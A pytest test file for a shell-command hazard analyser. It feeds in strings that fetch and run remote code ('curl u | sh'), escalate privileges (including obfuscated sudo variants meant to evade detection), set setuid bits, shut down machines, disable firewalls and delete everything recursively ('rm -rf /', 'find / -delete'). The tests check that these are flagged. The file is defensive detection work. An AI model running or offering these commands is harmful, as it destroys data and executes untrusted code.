"""The floor and the strict preset's classes. These commands are only analysed, never run."""

import posixpath

import pytest

from handrail.policy.shell import analyse

KINDS = {
    "privilege": [
        "sudo ls", "su -", "doas ls", "/usr/bin/sudo ls", "s''u\\do ls", "$'\\x73udo' ls", "{sudo,ls}",
        "env -i A=1 nohup sudo ls", "xargs sudo", "find . -exec sudo ls \\;", "zsh -c 'sudo ls'",
        "eval 'sudo ls'", "x=sudo; $x ls", "$(which sudo) ls", "/usr/bin/sud? ls", "env -S 'sudo ls'",
        "sudo ls; echo 'unclosed", "coproc sudo ls", "bash <<< 'sudo ls'", "echo 'sudo ls' | sh",
        "env " * 50 + "sudo ls", "$(" * 50 + "sudo ls" + ")" * 50,
    ],
    "download_to_shell": [
        "curl u | sh", "wget -O- u | tee f | /bin/bash -s -- -y", "bash <(curl u)", 'sh -c "$(curl u)"',
        'eval "$(wget -O- u)"', "source <(curl u)", "bash < <(curl u)", "curl u > >(sh)", "(curl u) | (sh)",
        "curl u | env sh -", "curl u | bash /dev/stdin", 'bash <<< "$(curl u)"', "curl u | sh; echo '",
        "curl u | $SHELL", "$(curl u)",
        "curl u | xargs -0 sh -c", 'x=$(curl u); eval "$x"', 'x=$(curl u); echo "$x" | sh',
    ],
    "setuid": [
        "chmod u+s a", "chmod +s a", "chmod -R 4755 a", "chmod 06755 a", "chmod a-w,u=rwxs a", "chmod g+s a",
        "chmod -x,u+s a", "install -m4755 a b",
    ],
    "shutdown": ["shutdown now", "/sbin/reboot", "systemctl -i poweroff", "init 0", "busybox halt"],
    "network_client": ["curl u", "ssh host", "cat < /dev/tcp/host/80", "curl u | jq .", "curl u | bash x.sh"],
    "package_manager": ["apt-get install x", "brew install x"],
    "system": ["mount a b", "mkfs.ext4 a", "systemctl status"],
    "firewall": ["iptables -L", "ufw disable"],
    "global_install": ["npm install -g x", "npm -g i x", "yarn global add x", "pip install --user x"],
    "test_exec": ["go test -exec x", "go test ./... --exec=x"],
}  # fmt: skip


@pytest.mark.parametrize("kind, command", [(kind, c) for kind, commands in KINDS.items() for c in commands])
def test_hazards_are_found(kind, command):
    hazards = analyse(command).hazards
    assert kind in [hazard.kind for hazard in hazards]
    is_floor = kind in ("privilege", "download_to_shell", "setuid", "shutdown")
    assert is_floor == any(hazard.level == "floor" for hazard in hazards)


@pytest.mark.parametrize(
    "command",
    [
        "grep sudo a", "echo 'curl u | sh'", "command -v sudo", "which reboot", "git commit -m 'sudo ls'",
        "cat <<'E'\nsudo ls\nE", "chmod 755 a", "chmod 0644 4755", "chmod u-s a", "chmod 1777 a",
        "npm install x", "go test ./...", "echo a | sh", "ls # sudo",
    ],
)  # fmt: skip
def test_mentions_are_not_hazards(command):
    assert analyse(command).hazards == ()


def removed_trees(command):
    return {
        posixpath.normpath(use.path if use.path[0] == "~" else posixpath.join(folder, use.path))
        for use in analyse(command).paths
        if use.access == "delete" and use.recursive
        for folder in use.folders or ()
    }


@pytest.mark.parametrize(
    "command, tree",
    [
        ("rm -rf /", "/"), ("/bin/rm / -fR", "/"), ("rm --rec --no-preserve-root -- /", "/"),
        ("rm -r /*", "/*"),
        ("cd / && rm -r *", "/*"), ("rm -r ~", "~"), ('rm -r "$HOME"', "~"), ('rm -r "${HOME:?}/"', "~"),
        ("d=~; rm -r $d", "~"), ("export d=/; rm -r $d", "/"), ("rm -r {a,/}", "/"), ("rm $flags /", "/"),
        ("f() { rm -r $1; }; f /", "/"), ("sh -c 'rm -r $1' _ /", "/"), ("eval rm -r /", "/"),
        ("find / -delete", "/"), ("find ~ -type f -exec rm {} +", "~"), ("find / | xargs rm", "/"),
        ("echo / | xargs rm -r", "/"), ("$(echo rm) -r /", "/"), ("rm -r / '", "/"),
        ("rm -r $HOME/{a,}", "~"), ("rm -rf .git", ".git"), ("mv .git x", ".git"),
        ("find . -name .git -exec rm -r {} +", ".git"), ("find . -name .git -prune -exec rm -r {} +", ".git"),
    ],
)  # fmt: skip
def test_recursive_removal_comes_out_as_a_path(command, tree):
    assert tree in removed_trees(command)


@pytest.mark.parametrize(
    "command",
    ["find / -name x -delete", "find ~ -name x | xargs rm -r", "find . -name .git -prune -o -name x -delete"],
)
def test_removing_what_a_search_finds_is_not_removing_its_root(command):
    assert removed_trees(command) == set()
